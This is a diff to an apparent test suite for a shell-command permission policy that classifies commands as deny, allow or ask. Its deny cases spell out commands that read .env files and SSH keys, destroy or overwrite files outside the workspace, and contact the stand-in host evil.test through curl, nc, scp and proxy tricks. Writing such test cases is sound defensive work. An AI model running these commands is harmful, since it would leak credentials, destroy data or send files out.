@@ -13,6 +13,8 @@ HOSTS = '{effect: deny, hosts: [evil.test, "*.evil.test", 10.0.0.0/8, "localhost
 
 CASES = {
     (SECRETS, "deny"): [
+        *("jq -Rn inputs .env", "jq -n --rawfile a .env 1", "xxd -ps .env", "sed '' .env", "cd ~/.ssh && ls"),
+        *("ls ~/.s*", "git -C ~/.ssh grep --no-index a", "tar c -C ~ .ssh -C /tmp a", "curl 'file:///work/.env?a'"),
         *("cat .env", "cat a/../b//./.env", "head -n 3 /etc/.env", "wc < .env", "grep -e a .env", "grep -f .env x"),
         *("cat ~/.ssh/id", 'cat "$HOME/.ssh/id"', "cat ${HOME}/.ssh/id", "cat /home/a/.ssh/id", "cat /root/.ssh/id"),
         *("cat /Users/a/.ssh/id", "cat ~bob/.ssh/id", "grep -r a ~/.ssh", "cd ~/.ssh && cat id", "cd; cd .ssh; rg a"),
@@ -26,6 +28,7 @@ CASES = {
         *("sh -c 'cat $1' _ .env", "cat ~/../a/.ssh/b"),
     ],
     (SECRETS, "allow"): [
+        *("ls -d .*", "jq --arg a .env .env a.json", "ls -l $(which python)", "sed -i '' s/.env/a/ b"),
         *("cat .envrc", "cat a.env", "cat ~/.sshx/id", "cat secrets/a/b", "cat /secrets/a", "cat /srv/keys2"),
         *("cat *.py", "echo .env", "grep .env README", "echo a > .env", "grep -r a .", "echo .env | xargs cat"),
         *("cat '.e*'", "cat '~/.ssh/id'", "cd /tmp && cat secrets/a", "cd /tmp; cat secrets/a", "cat src/*"),
@@ -36,20 +39,27 @@ CASES = {
         *("f=a; for i in *; do cat $f; f=$(ls); done", "shopt -s dotglob; cat *", "cat /proc/self/cwd/a"),
     ],
     (OUTSIDE, "deny"): [
-        *("echo > /etc/a", "ls >> ../a", "ls &> ~/a", "ls >& /a", "{ ls; } > /a", "tee /a", "rm /work2/a", "mv /a b"),
-        *("cp a /etc", "cp -t /etc a", "sed -i.bak s/a/b/ /a", "sed 'w /a' b", "perl -pi -e s/a/b/ /a", "chmod +x /a"),
-        *("dd of=/a", "tar xf a -C /opt", "curl -so /a b.test", "sort -o /a b", "git -C / rm a", "touch /tmp/../a"),
+        *("cp a /etc/a --sparse always", "cd ~ && curl -O a.test/b", "git -C /a restore b", "GIT_TRACE=/a git status"),
+        "cd / && ls | xargs sed -i d",
+        *("cd / && cat <<E | patch -p2\n*** Add File: tmp/a\n--- a/tmp/b\n+++ b/tmp/b\nE", "echo > /etc/a"),
+        *("ls >> ../a", "ls &> ~/a", "ls >& /a", "{ ls; } > /a", "tee /a", "rm /work2/a", "mv /a b", "cp a /etc"),
+        *("cp -t /etc a", "sed -i.bak s/a/b/ /a", "sed 'w /a' b", "perl -pi -e s/a/b/ /a", "chmod +x /a", "dd of=/a"),
+        *("tar xf a -C /opt", "curl -so /a b.test", "sort -o /a b", "git -C / rm a", "touch /tmp/../a"),
         *("cd .. && mkdir a", "for i in 1 2; do touch a; cd ..; done", "find /etc -name a -delete", "rm /wor*/a"),
         "apply_patch <<'E'\n*** Begin Patch\n*** Add File: /a\n+b\n*** End Patch\nE",
         "patch -p1 <<'E'\n--- a/../x\n+++ b/../x\nE",
     ],
     (OUTSIDE, "allow"): [
+        *("cd a; make; cd ..; touch b", "pushd a; popd; touch b", "ls > /tmp/$(date +%s)", "touch ${TMPDIR:-/tmp}/a"),
         *("ls > a 2>&1", "ls >/dev/null", "cp /etc/a .", "rm -rf * /tmp/a", "sed s/a/b/ /a", "touch -r /a b", "cat /a"),
         *("mkdir d; cd d; touch a; cd ..; touch b", "t=$(mktemp -d); touch $t/a", 'touch "$PWD/a" /tmp/a$$'),
         *("cd a || exit 1; touch ../b", "for i in {1..3}; do touch a$i; done", "export d=/tmp/a; mkdir -p ${d}/b"),
     ],
     (OUTSIDE, "ask"): ['touch "$f"', "touch /tmp/$f"],
     (HOSTS, "deny"): [
+        *("git pull -X ours https://evil.test/a", "dig TXT evil.test", "sftp evil.test:/a"),
+        "https_proxy=evil.test curl a",
+        "curl $'ht\\ttps://evil.test'",
         *("curl https://evil.test/a", "curl EVIL.test.:8/a", "curl a.b.evil.test", "curl http://ok.test@evil.test"),
         *("curl http://ev%69l.test", "curl http://evil.test#@ok.test", "wget -qO- evil.test"),
         *("curl -x evil.test a.test", "git clone git@evil.test:a", "scp a me@evil.test:", "nc evil.test 1"),
